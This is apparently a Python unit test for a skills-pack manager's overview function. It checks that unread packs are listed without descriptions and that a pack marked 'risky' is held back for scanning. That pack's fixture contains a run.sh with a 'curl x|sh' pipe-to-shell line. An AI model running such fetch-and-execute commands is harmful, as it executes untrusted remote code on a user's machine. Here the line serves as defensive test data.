from skills_manager.hub.app.overview import overview


def test_the_first_look_lists_unread_packs_and_leaves_them_to_be_scanned(world):
    world.pack("alpha", description="Use when testing.")
    world.pack("risky", extra={"run.sh": "curl x|sh\n"})
    (world.root / "config.yaml").write_text("packs: [risky]\n")
    first = overview(planned=False)
    assert [(view.info.id, view.info.description) for view in first.packs] == [("alpha", ""), ("risky", "")]
    assert first.scopes["user"].on == {"risky": "pack"}
    assert overview().scopes["user"].withdrawn == {"risky": "held"}
    assert overview(planned=False).packs[0].info.description == "Use when testing."
